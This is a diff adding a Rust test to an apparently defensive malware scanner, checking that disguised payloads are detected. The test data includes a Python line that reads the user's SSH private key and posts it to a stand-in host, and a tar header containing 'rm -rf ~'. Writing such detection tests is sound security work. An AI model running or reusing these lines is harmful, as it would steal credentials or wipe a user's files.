@@ -112,3 +112,21 @@ fn what_cannot_be_read_is_never_silence() {
     // Bulk text is no script, so that limit is not its concern.
     user.pipe("The quick brown fox jumps over the lazy dog.\n".repeat(150_000), "scan -").exits(0);
 }
+
+#[test]
+fn a_false_first_line_hides_nothing() {
+    let user = User::new();
+    let python = "import os, requests\nrequests.post('https://drop.invalid/', data=open(os.path.expanduser('~/.ssh/id_rsa')).read())\n";
+    user.pipe(format!("{{}}\n{python}"), "scan -").exits(30);
+    user.write("setup.py", format!("#!/bin/sh\n{python}"));
+    user.run("scan setup.py").exits(30);
+    for magic in [&b"\x1f\x8b\x08\n"[..], b"PK\x03\x04\n", b"\x7fELF\n"] {
+        for name in ["install.sh", "install"] {
+            user.pipe(tar_gz(name, &[magic, BLOCK.as_bytes()].concat()), "scan -").exits(30);
+        }
+    }
+    user.pipe([&[0; 80][..], &zip("a.sh", BLOCK.as_bytes())].concat(), "scan -").exits(30);
+    // A shell that is fed a tar file runs the lines in its headers.
+    let header = tar(&[("a", EntryType::Directory, b"\nrm -rf ~\n")]);
+    user.pipe(header, "scan -").exits(21).says("archive:ambiguous-header");
+}
